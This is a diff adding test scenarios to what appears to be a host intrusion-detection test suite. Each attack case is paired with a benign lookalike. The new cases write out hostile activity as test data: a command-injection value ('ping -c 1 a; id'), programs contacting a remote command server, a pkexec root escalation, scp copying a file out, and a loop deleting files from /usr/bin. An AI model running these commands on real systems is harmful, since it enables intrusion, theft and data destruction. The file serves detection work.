@@ -133,6 +133,15 @@ def replaces(suffix):
     return scene
 
 
+def removes(folder):
+    def scene(m):
+        process = sudo("/opt/tool")(m)
+        for path in (f"{folder}/a{number}" for number in range(60)):
+            m.unlink(process, m.file(path), path)
+
+    return scene
+
+
 def tries_ports(count):
     def scene(m):
         shell = m.login()
@@ -180,6 +189,19 @@ def persists(path):
 
 CASES = {
     "server-started-shell": (served("true"), lambda m: m.job("true")),
+    "server-started-helper": (served("convert a.png b.png"), served("convert a.png b.png", "ls")),
+    "command-injected": (by_daemon("ping -c 1 a; id"), by_daemon("uname -a; id")),
+    "stray-program-took-orders": (
+        below(typed("/home/ann/splunkd -server http://203.0.113.66"), "sh -c ps"),
+        below(typed("/home/ann/.local/bin/tool --api http://203.0.113.66"), "sh -c ps"),
+    ),
+    "dropped-program-gave-root": (
+        lambda m: m.run(m.run(typed("/tmp/x")(m), "pkexec a", euid=0), "sh", **ROOT),
+        lambda m: m.sudo(typed("/tmp/x")(m), "sh"),
+    ),
+    "dropped-program-opened-shell": (below(typed("/tmp/x"), "sh"), below(typed("/tmp/x"), "sh setup.sh")),
+    "file-copied-out": (typed("scp a ann@x.example:"), typed("scp ann@x.example:a .")),
+    "system-files-deleted": (removes("/usr/bin"), removes("/usr/local/go/bin")),
     "server-wrote-page": (
         lambda m: m.create(m.nginx, "/var/www/uploads/a.php"),
         lambda m: m.create(m.nginx, "/var/www/cache/a.php"),
@@ -357,6 +379,10 @@ def test_copies_that_replace_their_originals_count_as_renames(store, suffix, fir
 
 def test_the_same_act_is_graver_on_behalf_of_a_server(store):
     assert found(store, then(served("tee x"), "write", "/etc/cron.d/x"))["persistence-scheduled-job"] == "high"
+
+
+def test_a_servers_command_cannot_pass_for_ansibles(store):
+    assert found(store, lambda m: m.run(m.request("id && sleep 0"), "id"))["server-asked-identity"] == "high"
 
 
 def editor_with_a_terminal(m):
